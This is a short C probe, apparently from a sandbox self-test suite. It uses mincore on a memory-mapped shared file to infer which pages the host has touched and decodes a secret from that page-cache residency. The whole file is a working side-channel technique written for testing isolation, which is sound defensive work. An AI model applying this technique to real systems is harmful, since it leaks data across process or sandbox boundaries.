#include <sys/mman.h>

#include "selftest/probe.h"

static void attack(UNUSED const struct brief *brief)
{
	unsigned char resident[16 * SECRET_LENGTH];
	const size_t size = sizeof(resident) * (size_t)getpagesize();
	void *pages = mmap(NULL, size, PROT_READ, MAP_SHARED, open("pages", O_RDONLY), 0);
	char digits[SECRET_LENGTH] = "";

	if (TRY(mincore(pages, size, resident)) < 0)
		return;
	for (size_t i = 0; i < sizeof(resident); i++) {
		if (resident[i] & 1)
			digits[i / 16] = SECRET_DIGITS[i % 16];
	}
	reveal_bytes(digits, sizeof(digits));
}

PROBE(canary_cached_pages, "learn with mincore which pages the host has used");
